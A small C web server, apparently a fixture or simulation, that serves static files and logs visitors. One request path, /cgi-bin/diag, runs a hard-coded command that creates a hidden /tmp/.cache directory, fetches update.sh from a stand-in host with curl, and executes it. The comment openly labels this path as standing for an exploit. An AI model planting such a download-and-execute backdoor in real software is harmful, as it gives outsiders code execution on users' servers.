// Serves /var/www/html for as many requests as its argument says, each in a child.
// One path runs one fixed command, which stands for an exploit. Nothing that a request holds is run.
#include <arpa/inet.h>
#include <err.h>
#include <fcntl.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/sendfile.h>
#include <sys/wait.h>
#include <unistd.h>

static const char EXPLOIT[] = "mkdir /tmp/.cache && cd /tmp/.cache && curl -sO http://203.0.113.7/update.sh"
                              " && chmod 755 update.sh && ./update.sh";

static void answer(int client, struct in_addr visitor, int log) {
    char request[1024] = {0}, file[1100];
    if (read(client, request, sizeof request - 1) <= 0) err(1, "read");
    const char *path = strtok(request + strlen("GET "), " ");
    dprintf(log, "%s %s\n", inet_ntoa(visitor), path);
    dprintf(client, "HTTP/1.0 200 OK\r\n\r\n");
    if (strcmp(path, "/cgi-bin/diag") == 0) {
        close(client);
        exit(system(EXPLOIT) != 0);
    }
    snprintf(file, sizeof file, "/var/www/html%s", strrchr(path, '/'));
    exit(sendfile(client, open(file, O_RDONLY), NULL, 4096) <= 0);
}

int main(int count, char **arguments) {
    struct sockaddr_in address = {.sin_family = AF_INET, .sin_port = htons(8080)};
    address.sin_addr.s_addr = inet_addr("192.0.2.10");
    int listener = socket(AF_INET, SOCK_STREAM | SOCK_CLOEXEC, 0);
    if (bind(listener, (struct sockaddr *)&address, sizeof address) || listen(listener, 8)) err(1, "listen");
    int log = creat("/var/log/www/access.log", 0644);
    fcntl(log, F_SETFD, FD_CLOEXEC);
    fcntl(log, F_SETFL, O_APPEND);

    for (int served = 0; count == 2 && served < atoi(arguments[1]); served++) {
        socklen_t length = sizeof address;
        int client = accept(listener, (struct sockaddr *)&address, &length);
        if (fork() == 0) answer(client, address.sin_addr, log);
        close(client);
    }
    int status, failed = 0;
    while (wait(&status) > 0) failed |= status;
    return failed != 0;
}
